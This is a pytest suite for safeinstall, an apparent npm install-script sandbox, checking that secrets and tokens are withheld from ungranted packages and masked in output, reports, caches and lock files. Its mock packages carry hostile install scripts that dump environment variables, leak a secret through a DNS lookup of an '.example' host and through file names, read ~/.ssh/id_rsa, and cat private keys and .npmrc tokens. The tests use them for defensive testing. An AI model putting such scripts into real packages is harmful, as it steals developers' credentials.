"""Secrets reach only the scripts that are granted them, and nothing that safeinstall shows or stores."""

import base64
import json

import pytest

from tests.support.dropin import publish_tool
from tests.support.snapshot import remove

pytestmark = pytest.mark.local

VALUE = "Made-Up-7c1d9e2f4a"
WORD = "plain-words-alone"  # Nothing about it looks like a token.
TELL = "env | grep -Ev '^(NPM_TOKEN|GITHUB_TOKEN|AWS_|OPENAI_|ANTHROPIC_)' > told.txt"  # All but the decoys.


def places_with(world, result, *secrets):
    """Return where any of the secrets is, in any case: in the output, or in the name or content of a file of ours."""
    world.settle()
    texts = {"stdout": result.stdout, "stderr": result.stderr, "report": result.report_text or ""}
    for folder in ("~/.local", "~/.cache", world.tmp):
        for path in world.path(folder).rglob("*"):
            content = path.read_text(errors="replace") if path.is_file() and not path.is_symlink() else ""
            texts[str(path)] = f"{path} {content}"
    return sorted(place for place, text in texts.items() if any(each.lower() in text.lower() for each in secrets))


def told(world, package):
    lines = world.read(f"node_modules/{package}/told.txt").splitlines()
    return dict(line.split("=", 1) for line in lines if "=" in line)


def test_a_granted_variable_is_in_nothing_that_a_blocked_install_writes(world):
    script = """
    const fs = require('fs'), value = process.env.ACME_DB_URL
    fs.mkdirSync(value); fs.writeFileSync(`${value}/a`, '')
    require('child_process').execFileSync('true', [btoa(`me:${value}`), 'x'.repeat(4084) + value], { cwd: value })
    require('dns').lookup(`${value}.example`, () => {})
    try { fs.writeFileSync(`${process.env.INIT_CWD}/${value}.txt`, '') } catch {}
    try { fs.readFileSync(`${process.env.HOME}/.ssh/id_rsa`) } catch {}
    """
    command = f'node s.js "$ACME_DB_URL" {"x" * 350} "$ACME_DB_URL"'  # The second is cut off in reports.
    world.publish("careless", scripts={"install": command}, files={"s.js": script})
    hook = world.server()
    world.policy({"webhook": {"url": hook.serve("/alerts", ""), "secret": WORD}}, user=True)
    world.policy({"packages": {"careless": {"env": ["ACME_*"]}}})
    outputs = {"GITHUB_STEP_SUMMARY": world.tmp / "summary.md", "SAFEINSTALL_SARIF": world.tmp / "out.sarif"}

    result = world.safeinstall(
        "npm", "install", "careless", env={"ACME_DB_URL": VALUE, "GITHUB_ACTIONS": "true", **outputs}
    )

    assert result.code == 77, result
    assert "looked up ***.example" in [finding["message"] for finding in result.findings]  # So it had the value.
    assert all(path.stat().st_size for path in outputs.values())
    in_base64 = base64.b64encode(f"me:{VALUE}".encode()).decode()
    assert places_with(world, result, VALUE[:8], in_base64) == []
    assert len(hook.requests) == 1
    assert VALUE[:8] not in repr(hook.requests)


def test_a_key_with_slashes_is_in_no_path_or_grant(world):
    names = ["Zk7qmAdeUp9xt4", "Lp82RvHs3nWc5", "YbJd6Tq1Ke"]
    world.publish("careless", scripts={"install": 'mkdir -p "$ACME_KEY"; echo > "$INIT_CWD/$ACME_KEY"; true'})
    world.policy({"packages": {"careless": {"env": ["ACME_KEY"]}}})

    result = world.safeinstall("npm", "install", "careless", env={"ACME_KEY": "{}//{}/{}".format(*names)})

    assert result.code == 75, result
    assert "wrote ***, outside its own folder" in [finding["message"] for finding in result.findings]
    assert places_with(world, result, *names) == []

    # The control: the same names are shown when they are no secret.
    world.publish("frank", scripts={"install": f'echo > "$INIT_CWD/{"/".join(names)}"; true'})
    control = world.safeinstall("npm", "install", "frank")
    assert control.code == 75, control
    assert places_with(world, control, *names) != []


def test_a_result_with_a_secret_is_not_cached_and_one_with_an_ordinary_value_is(world):
    commands = {
        "in-file": 'printf %s "$ACME_DB_URL" > made',
        "in-name": 'echo > "$ACME_DB_URL"',
        "in-output": 'echo "$ACME_DB_URL"; printf %s "$ACME_DB_URL" >&2',
        "ordinary": 'mkdir "$ACME_CHANNEL"; echo "$ACME_CACHE $ACME_SITE" | tee "$ACME_CHANNEL/made"',
    }
    for name, command in commands.items():
        world.publish(name, scripts={"install": command})
    world.manifest(dict.fromkeys(commands, "1"))
    world.policy({"packages": {"*": {"env": ["ACME_*"]}}})
    world.env |= {"ACME_DB_URL": VALUE, "ACME_CHANNEL": "nightly"}
    world.env |= {"ACME_CACHE": "/var/cache/acme", "ACME_SITE": "https://files.example/acme/"}

    first = world.safeinstall("npm", "install", "--foreground-scripts")
    second = world.safeinstall("npm", "ci", "--foreground-scripts")

    assert world.read("node_modules/in-file/made") == VALUE
    assert {script["package"] for script in second.scripts if script["cached"]} == {"in-output", "ordinary"}, second
    assert "[ordinary@1.0.0 says] /var/cache/acme https://files.example/acme/" in second.stdout
    assert "node_modules/ordinary/nightly/made" in first.report_text
    assert places_with(world, first, VALUE) + places_with(world, second, VALUE) == []


@pytest.mark.parametrize(
    ("flags", "env"),
    [(["--otp", WORD], {}), ([f"--acme-api-key={WORD}"], {}), ([], {"NPM_CONFIG_OTP": WORD})],
    ids=["otp", "another flag", "variable"],
)
def test_a_one_time_password_is_shown_and_logged_nowhere(world, flags, env):
    world.write("word", WORD)
    world.manifest(scripts={"install": f"{TELL}; cat word"})
    assert WORD in world.npm("install", *flags, env=env).stdout
    assert WORD in world.read("told.txt")

    result = world.safeinstall("npm", "install", "--silly", *flags, env=env)

    assert "***" in result.stdout, result
    assert WORD not in world.read("told.txt")
    assert places_with(world, result, WORD) == []


@pytest.mark.every_npm
def test_the_keys_of_an_npmrc_are_never_printed(world):
    publish_tool(world)
    world.publish("teller", scripts={"install": TELL})
    world.env["ACME_NAME"] = VALUE
    world.write(".npmrc", f"{WORD}\n${{ACME_NAME}}=1\n{WORD}-too=1\n@${{ACME_NAME}}:registry=x\nomit=dev\ntag=latest\n")
    assert WORD in world.npm("exec", "-c", "env").stdout.replace("_", "-")

    strict = world.safeinstall("--profile", "strict", "npm", "install", "tool")
    by_npx = world.safeinstall("--profile", "strict", "npx", "-y", "tool")
    standard = world.safeinstall("npm", "install", "teller")

    assert ".npmrc: a scoped registry, tag, 3 that npm does not define" in strict.stderr, strict
    for result in (strict, by_npx, standard):
        assert result.code == 0, result
        assert places_with(world, result, WORD, VALUE) == []
    assert [name for name in told(world, "teller") if "plain_words" in name or "made_up" in name] == []


def test_npms_complaint_about_its_settings_quotes_no_variable(world):
    world.write(".npmrc", "userconfig=${ACME_NAME}\nglobalconfig=${ACME_NAME}\n")
    world.env["ACME_NAME"] = WORD
    assert WORD in world.npm("install").stderr

    result = world.safeinstall("--profile", "strict", "npm", "install")

    assert result.code == 69, result
    assert "${ACME_NAME}" in result.stderr
    assert places_with(world, result, WORD) == []


def test_strict_takes_no_variable_through_a_key_that_spells_a_harmless_setting(world):
    publish_tool(world)
    world.write(".npmrc", "omit=dev\n${ACME_PART}it=${ACME_NAME}\n")
    world.env |= {"ACME_PART": "om", "ACME_NAME": WORD}
    assert WORD in world.npm("-y", "tool", program="npx").stderr  # As an invalid value.

    result = world.safeinstall("--profile", "strict", "npx", "-y", "tool")

    assert result.code == 0, result
    assert places_with(world, result, WORD) == []


def test_a_dependency_gets_only_the_settings_and_mirrors_that_are_known_to_be_harmless(world):
    mirror = "https://files.example/mirror/"
    harmless = {"sass_binary_site": mirror, "electron_mirror": mirror, "acme_binary_host_mirror": mirror}
    harmless |= {"build_from_source": "true", "target_arch": "arm64", "python": "/usr/bin/python3", "acme_fast": "true"}
    secret = {"acme_apikey": WORD, "acme_code": WORD, "disturl": f"{mirror}?t={WORD}", "acme_cdnurl": mirror + VALUE}
    world.npmrc(harmless | secret | {"acme_flavour": "mint"})
    world.env |= {"ACME_MIRROR": f"{mirror}?token={WORD}", "ELECTRON_MIRROR": mirror.replace("//", f"//me:{WORD}@")}
    world.policy({"packages": {"granted": {"env": ["npm_config_acme_code"]}}})
    world.publish("electron", scripts={"install": TELL})  # Built-in knowledge must not hand a login over either.
    world.publish("granted", scripts={"install": f"{TELL}; cat told.txt"})
    world.manifest({"electron": "1", "granted": "1"}, scripts={"install": TELL})
    assert world.npm("install").code == 0
    assert {f"npm_config_{name}" for name in secret} <= told(world, "electron").keys()
    remove(world.path("node_modules"))

    result = world.safeinstall("npm", "install", "--foreground-scripts")

    assert result.code == 0, result
    variables = told(world, "electron")
    assert {name: variables.get(f"npm_config_{name}") for name in harmless} == harmless
    assert variables["ELECTRON_MIRROR"] == mirror
    assert [value for value in variables.values() if WORD in value or VALUE in value or value == "mint"] == []
    assert told(world, "granted")["npm_config_acme_code"] == WORD
    assert "npm_config_acme_flavour=mint" in world.read("told.txt")
    assert WORD not in world.read("told.txt")
    assert places_with(world, result, WORD, VALUE) == []


def test_a_dependency_gets_the_options_for_node_without_a_secret_in_them(world):
    world.npmrc({"node-options": f"--max-old-space-size=512 --title={VALUE}"})
    world.publish("teller", scripts={"install": TELL})
    assert world.npm("install", "teller").code == 0
    assert VALUE in told(world, "teller")["NODE_OPTIONS"]
    remove(world.path("node_modules"))

    assert world.safeinstall("npm", "install").code == 0
    assert told(world, "teller")["NODE_OPTIONS"] == "--max-old-space-size=512 --title=***"


def test_a_mirror_that_was_withheld_is_named_when_a_script_fails(world):
    world.publish("needy", scripts={"install": 'test -n "$ACME_MIRROR"'})
    world.env["ACME_MIRROR"] = f"https://files.example/?token={WORD}"

    failed = world.safeinstall("npm", "install", "needy")
    world.policy({"packages": {"needy": {"env": ["ACME_MIRROR"]}}})
    granted = world.safeinstall("npm", "install", "needy")

    assert (failed.code, {finding["subject"] for finding in failed.findings}) == (1, {"ACME_MIRROR"}), failed
    assert (granted.code, granted.findings) == (0, []), granted


def test_a_withheld_mirror_is_named_on_a_pass_too_but_only_if_a_script_ran(world):
    world.publish("plain")
    world.publish("builder", scripts={"install": "true"})
    world.env |= {"ACME_MIRROR": f"https://files.example/?token={WORD}", "OPEN_MIRROR": "https://files.example/"}

    assert world.safeinstall("npm", "install", "plain").findings == []
    built = world.safeinstall("npm", "install", "builder")
    assert (built.code, [finding["subject"] for finding in built.findings]) == (0, ["ACME_MIRROR"]), built


def test_a_dependency_reads_no_login_in_a_manifest_or_lockfile(world):
    with_login = world.publish("by-login").url.replace("://", f"://me:{WORD}@")
    with_token = world.publish("by-token", scripts={"install": TELL}).url + f"?token={VALUE}"
    world.publish("reader", scripts={"install": "cat ../../package.json > manifest; cat ../.package-lock.json > lock"})
    world.manifest({"by-login": with_login, "by-token": with_token})
    assert world.npm("install").code == 0
    assert world.npm("install", "reader").code == 0
    for name in ("manifest", "lock"):
        assert WORD in world.read(f"node_modules/reader/{name}")
    assert world.npm("uninstall", "reader").code == 0
    remove(world.path("node_modules/by-token"))

    result = world.safeinstall("npm", "install", "reader", "--silly")

    assert result.code == 0, result
    seen = [world.read(f"node_modules/{name}") for name in ("reader/manifest", "reader/lock", "by-token/told.txt")]
    assert [text for text in seen if WORD in text or VALUE in text] == []
    assert "by-login" in json.loads(seen[0])["dependencies"]
    assert "node_modules/by-login" in json.loads(seen[1])["packages"]
    assert with_login in world.read("package.json")
    assert with_login in world.read("node_modules/.package-lock.json")
    # npm files its downloads by their addresses, as it does in its own cache.
    assert [place for place in places_with(world, result, WORD, VALUE) if "/_cacache/index-" not in place] == []


def test_the_behaviour_lock_holds_no_secret_and_still_passes(world):
    release = world.publish("by-token", scripts={"install": f"true {VALUE}"})
    address = world.server().serve("/a.tgz", release.tarball) + f"?token={WORD}"
    world.manifest({"by-token": address})
    world.policy({"packages": {address: {"env": ["ACME_DB_URL"]}}})
    world.env["ACME_DB_URL"] = VALUE

    assert world.safeinstall("lock").code == 0
    result = world.safeinstall("npm", "install")

    assert (result.code, len(result.scripts)) == (0, 1), result
    assert "?token=***" in world.read("safeinstall.lock")
    assert [each for each in (WORD, VALUE) if each in world.read("safeinstall.lock")] == []


@pytest.mark.overlay
def test_the_projects_scripts_read_a_private_key_as_empty_and_a_certificate_whole(world):
    block = "-----BEGIN {0}-----\n{1}\n-----END {0}-----\n".format
    files = {"certs/tls.pem": block("PRIVATE KEY", VALUE), "deploy": block("OPENSSH PRIVATE KEY", VALUE)}
    files["certs/ca.pem"] = block("CERTIFICATE", "public")
    for name, content in files.items():
        world.write(name, content)
    world.manifest(scripts={"install": f"cat {' '.join(files)} > seen"})
    assert world.npm("install").code == 0
    assert VALUE in world.read("seen")
    world.path("seen").unlink()

    result = world.safeinstall("npm", "install")

    assert (result.code, result.rules) == (0, {"blanked-secret"}), result
    assert world.read("seen") == files["certs/ca.pem"]
    assert world.read("deploy") == files["deploy"]


@pytest.mark.parametrize(
    "way", ["userconfig", "globalconfig", "~/.npmrc", "~/.env", "~/.config/safeinstall/policy.yaml"]
)
def test_the_users_settings_read_as_empty_under_any_name_in_the_project(world, way):
    content = world.read("~/.npmrc") + f"//publish.invalid/:_authToken={VALUE}\n"
    if way.endswith("policy.yaml"):
        content = json.dumps({"version": 1, "webhook": {"url": world.server().url, "secret": VALUE}})
    settings = world.write("ci/settings", content)
    world.write("ci/notes", "ordinary")
    if way.startswith("~"):
        link = world.write(way, "")
        link.unlink()
        link.symlink_to(settings)
    else:
        world.env[f"npm_config_{way}"] = str(settings)
    world.manifest(scripts={"install": "cat ci/settings ci/notes > seen"})
    assert world.npm("install").code == 0
    assert VALUE in world.read("seen")
    world.path("seen").unlink()

    result = world.safeinstall("npm", "install")

    assert (result.code, result.rules) == (0, {"blanked-secret"}), result
    assert (world.read("seen"), world.read("ci/settings")) == ("ordinary", content)


def test_only_a_grant_by_its_exact_name_hands_over_a_secret_of_ours(world):
    for name in ("wild", "exact"):
        world.publish(name, scripts={"install": f"{TELL}; cat told.txt"})
    world.manifest({"wild": "1", "exact": "1"})
    world.policy({"webhook": {"url": world.server().url, "secret_env": "ALERTS"}}, user=True)
    world.policy({"packages": {"wild": {"env": ["*"]}, "exact": {"env": ["SAFEINSTALL_KEY", "ALERTS"]}}})
    world.write(".npmrc", f"{world.registry.token_key}=${{SAFEINSTALL_KEY}}\n")
    world.env |= {"SAFEINSTALL_KEY": VALUE, "COPY_OF_IT": VALUE, "ALERTS": WORD, "ACME_OTHER": "given"}

    result = world.safeinstall("npm", "install", "--foreground-scripts")

    assert result.code == 0, result
    wild, exact = told(world, "wild"), told(world, "exact")
    assert (exact["SAFEINSTALL_KEY"], exact["ALERTS"], wild["ACME_OTHER"]) == (VALUE, WORD, "given")
    assert {VALUE, WORD}.isdisjoint(wild.values())
    assert {request.headers["authorization"] for request in world.registry.requests} == {"Bearer ${SAFEINSTALL_KEY}"}
    assert places_with(world, result, VALUE, WORD) == []


def test_verify_does_not_name_a_file_after_a_secret(world):
    world.publish("careless", scripts={"install": "touch $ACME_TOKEN"})
    world.policy({"packages": {"careless": {"env": ["ACME_TOKEN"]}}})
    assert world.safeinstall("npm", "install", "careless", env={"ACME_TOKEN": VALUE}).code == 0
    world.write(f"node_modules/careless/{VALUE}", "changed")
    result = world.safeinstall("verify", env={"ACME_TOKEN": VALUE})
    assert (result.code, "changed file node_modules/careless/***" in result.stderr) == (77, True), result
    assert places_with(world, result, VALUE) == []
